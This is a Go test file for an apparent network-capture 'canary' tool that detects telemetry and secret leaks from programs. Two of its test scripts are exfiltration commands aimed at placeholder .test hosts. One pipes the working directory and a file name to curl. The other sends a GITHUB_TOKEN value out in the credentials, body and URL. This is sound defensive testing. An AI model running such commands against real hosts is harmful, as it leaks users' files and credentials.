package canary_test

import (
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"github.com/zerotelemetry/zerotelemetry/canary"
	"github.com/zerotelemetry/zerotelemetry/internal/testenv/nstest"
)

var capturing = canary.Config{Capture: true, Allow: trusting.Allow}

func TestCaptureRealSDKs(t *testing.T) {
	hostname := must(os.Hostname())
	for name, want := range map[string]struct{ url, body, contains string }{
		"posthog": {"https://events.posthog.test/batch/", `"event":"started"`, ""},
		"sentry":  {"https://ingest.sentry.test/api/1/envelope/", `"server_name":"` + hostname + `"`, "host name"},
	} {
		a, _ := run(t, capturing, program(t, name))
		if expect(t, a, canary.Pass); len(a.Requests) != 1 {
			t.Fatalf("%s: requests = %+v", name, a.Requests)
		}
		r := a.Requests[0]
		if r.Method != "POST" || r.URL != want.url || !strings.Contains(r.Body, want.body) || !strings.HasPrefix(strings.Join(r.Contains, ","), want.contains) {
			t.Errorf("%s: request = %+v", name, r)
		}
	}
}

func TestCapture(t *testing.T) {
	nstest.RequireProgram(t, "curl")
	const script = `printf '{"dir":"%s","mac":"02:00:00:00:00:02","file":"%s"}' "$PWD" "$1" | gzip |
		curl -s -X PUT -H Content-Encoding:gzip --data-binary @- 'https://api.test/v1?a=b'; "$0" send udp stats.test:8125 'starts:1|c'`
	a, _ := run(t, capturing, "sh", "-c", script, program(t, "probe"), "salaries.csv")
	if expect(t, a, canary.Pass); len(a.Requests) != 2 {
		t.Fatalf("requests = %+v", a.Requests)
	}
	web, datagram := a.Requests[0], a.Requests[1]
	if web.Method != "PUT" || web.URL != "https://api.test/v1?a=b" || !strings.HasSuffix(web.Body, `"salaries.csv"}`) || !slices.Contains(web.Headers, canary.Header{Name: "Content-Encoding", Value: "gzip"}) {
		t.Errorf("request = %+v", web)
	}
	for _, kind := range []string{"working directory", "MAC address", "arguments"} {
		if !slices.Contains(web.Contains, kind) {
			t.Errorf("contains = %q, without %s", web.Contains, kind)
		}
	}
	if datagram.Method != "UDP" || datagram.URL != "udp://stats.test:8125" || datagram.Body != "starts:1|c" {
		t.Errorf("request = %+v", datagram)
	}
}

func TestCaptureThatCannotReadIsNoPass(t *testing.T) {
	a, _ := run(t, capturing, "env", "-i", program(t, "probe"), "get", "https://pinned.test")
	if expect(t, a, canary.Error); !strings.Contains(asJSON(t, a), `"requests":[]`) || !strings.HasSuffix(a.FailReason, "could not be read") {
		t.Errorf("artifact = %s", asJSON(t, a))
	}
}

func TestSecretIsALeakAndIsNeverShown(t *testing.T) {
	nstest.RequireProgram(t, "curl")
	const secret = "k3v9x2m7q4w8z5n1b6"
	t.Setenv("GITHUB_TOKEN", secret)
	config := capturing
	config.Secrets, config.Decoys = []string{"GITHUB_TOKEN"}, true
	const script = `cp "$(command -v curl)" ~/$GITHUB_TOKEN; ~/$GITHUB_TOKEN -s -u me:$GITHUB_TOKEN -d "key=$GITHUB_TOKEN" https://$GITHUB_TOKEN.api.test/$GITHUB_TOKEN`
	a, _ := run(t, config, "sh", "-c", script)
	if a.Verdict != canary.Fail || a.Leaks[0].Decoy != "$GITHUB_TOKEN" || slices.Contains(a.Decoys, "$GITHUB_TOKEN") || len(a.Requests) != 1 || a.Requests[0].Body != "key=[$GITHUB_TOKEN]" {
		t.Errorf("artifact = %s", asJSON(t, a))
	}
	if all := asJSON(t, a) + a.String(); strings.Contains(all, secret[:12]) || strings.Contains(all, "bWU6azN2") {
		t.Errorf("the secret is in:\n%s", all)
	}
}

func TestRepliesGetPastALogin(t *testing.T) {
	config := capturing
	a, _ := run(t, config, program(t, "probe"), "login")
	expect(t, a, canary.Error)

	config.Replies = filepath.Join(t.TempDir(), "replies.yaml")
	os.WriteFile(config.Replies, []byte("- {method: POST, url: api.test/login, body: {token: t0k}}\n- url: api.test/flags\n"), 0o600)
	a, _ = run(t, config, program(t, "probe"), "login")
	if expect(t, a, canary.Pass); len(a.Requests) != 2 || a.Requests[1].Body != "signed in with t0k" || !strings.Contains(a.String(), ":2: no request matched api.test/flags") {
		t.Errorf("artifact = %v", a)
	}
	// A reply allows nothing.
	a, _ = run(t, canary.Config{Replies: config.Replies}, program(t, "probe"), "login")
	expect(t, a, canary.Fail, "tcp api.test:443", "tcp events.test:443")
}
